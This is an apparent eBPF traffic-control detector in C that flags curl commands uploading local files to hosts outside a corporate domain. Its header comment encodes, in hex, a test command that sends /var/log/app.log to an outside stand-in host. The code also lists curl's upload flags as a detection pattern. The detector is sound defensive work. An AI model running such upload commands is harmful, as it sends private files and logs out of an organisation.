// Reports a curl command line that sends a local file to a host outside the company.
// packet: 02000000000102000000000288b52f7573722f62696e2f6375726c002d7353002d46007265706f72743d402f7661722f6c6f672f6170702e6c6f670068747470733a2f2f6d654066696c65732e6578616d706c652e6e65743a383434332f696e00
// returns: 1717

#include <linux/bpf.h>
#include <linux/if_ether.h>

#include <bpf/bpf_helpers.h>

struct command {
  char args[512];
};

struct alert {
  char host[64], file[96];
};

struct {
  __uint(type, BPF_MAP_TYPE_PERCPU_ARRAY);
  __uint(max_entries, 1);
  __type(key, __u32);
  __type(value, struct command);
} scratch SEC(".maps");

struct {
  __uint(type, BPF_MAP_TYPE_RINGBUF);
  __uint(max_entries, 65536);
} alerts SEC(".maps");

static int lower(int c) { return c >= 'A' && c <= 'Z' ? c + 32 : c; }

static int same(const char *a, const char *b) {
  while (*a && *a == *b) {
    a++;
    b++;
  }
  return *a == *b;
}

static int starts(const char *s, const char *prefix) {
  while (*prefix)
    if (*s++ != *prefix++)
      return 0;
  return 1;
}

static int length(const char *s) {
  const char *p = s;
  while (*p)
    p++;
  return p - s;
}

static int take_host(char *to, int room, const char *url) {
  int n = 0, port = 0;
  for (; *url && *url != '/' && *url != '?'; url++) {
    if (*url == '@')
      n = port = 0;
    else if (*url == ':')
      port = 1;
    else if (!port && n < room - 1)
      to[n++] = lower(*url);
  }
  to[n] = 0;
  return n;
}

SEC("tc")
int curl_uploads(struct __sk_buff *skb) {
  __u32 zero = 0;
  struct command *c = bpf_map_lookup_elem(&scratch, &zero);
  if (!c)
    return 0;
  if (skb->len <= ETH_HLEN)
    return 0;
  __u32 len = skb->len - ETH_HLEN;
  if (len > sizeof(c->args) - 1)
    len = sizeof(c->args) - 1;
  if (bpf_skb_load_bytes(skb, ETH_HLEN, c->args, len))
    return 0;
  c->args[len] = 0;
  const char *arg = c->args, *end = arg + len, *file = NULL;
  int n = length(arg);
  if (n < 4 || !same(arg + n - 4, "curl"))
    return 0;
  struct alert a = {};
  int host = 0;
  char pending = 0;
  for (arg += n + 1; arg < end; arg += length(arg) + 1) {
    if (pending == 'T')
      file = arg;
    else if (pending) {
      const char *s = arg;
      while (*s && *s != '@')
        s++;
      if (*s)
        file = s + 1;
    } else if (same(arg, "-T") || same(arg, "--upload-file")) {
      pending = 'T';
      continue;
    } else if (same(arg, "-F") || same(arg, "-d") ||
               same(arg, "--data-binary")) {
      pending = 'd';
      continue;
    } else if (starts(arg, "https://"))
      host = take_host(a.host, sizeof(a.host), arg + 8);
    else if (starts(arg, "http://"))
      host = take_host(a.host, sizeof(a.host), arg + 7);
    pending = 0;
  }
  if (!file || !host ||
      (host > 13 && same(a.host + host - 13, ".corp.example")))
    return 2;
  long copied = bpf_probe_read_kernel_str(a.file, sizeof(a.file), file);
  if (copied < 0)
    return 1;
  bpf_ringbuf_output(&alerts, &a, sizeof(a), 0);
  return host * 100 + copied;
}

char LICENSE[] SEC("license") = "GPL";
